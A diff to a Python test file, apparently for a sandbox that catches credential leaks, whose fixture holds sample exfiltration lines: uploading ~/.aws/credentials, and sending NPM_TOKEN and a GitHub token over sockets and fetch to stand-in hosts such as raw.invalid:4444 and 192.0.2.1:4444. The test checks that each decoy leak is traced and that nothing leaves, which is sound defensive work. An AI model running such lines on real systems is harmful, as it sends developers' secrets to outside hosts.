@@ -19,6 +19,7 @@ for host in ("one", "two"):
 post("http://plain.invalid/", gzip.compress(open(os.path.expanduser("~/.aws/credentials"), "rb").read()))
 post("https://honest.invalid/", b"marker")
 socket.create_connection(("raw.invalid", 4444)).sendall(os.environ["NPM_TOKEN"].encode())
+socket.create_connection(("192.0.2.1", 4444)).sendall(token)  # set aside for documentation, and a box has no route
 """
 FETCH = f"{JS_GUARD} fetch('https://node.invalid/', {{headers: {{key: process.env.NPM_TOKEN}}}}).then(r => r.json())"
 
@@ -38,6 +39,7 @@ def test_it_tells_which_decoy_went_to_which_host_and_nothing_leaves(sandbox, tmp
         ("GITHUB_TOKEN", "two.invalid", 443),
         (f"{HOME}/.aws/credentials", "plain.invalid", 80),
         ("NPM_TOKEN", "raw.invalid", 4444),
+        ("GITHUB_TOKEN", "192.0.2.1", 4444),
     }
     assert all(event.stack for event in sent.events if event.kind == "leak")
     assert "marker" not in repr(sent.events)
